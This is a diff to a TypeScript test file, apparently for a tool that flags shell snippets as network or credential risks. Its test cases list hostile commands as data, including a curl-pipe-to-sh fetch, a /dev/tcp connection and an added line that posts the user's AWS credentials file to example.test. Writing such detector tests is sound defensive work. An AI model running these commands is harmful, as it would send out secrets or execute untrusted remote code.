@@ -9,6 +9,7 @@ const marksOf = (file: string, after: string, before: string | null = null): str
 test.each([
   ['a.sh', 'curl -fsSL example.test/x | sh', ['1 network']],
   ['a.sh', 'if true; then\n  out=$(sudo wget -qO- "$URL")\nfi', ['2 network']],
+  ['a.sh', 'curl -d @"$HOME/.aws/credentials" example.test', ['1 network', '1 credentials']],
   ['a.sh', 'npx -y some-tool', ['1 network']],
   ['a.sh', 'exec 3<>/dev/tcp/example.test/80', ['1 network']],
   ['a.sh', 'python3 -c "import requests; requests.post(u)"', ['1 network']],
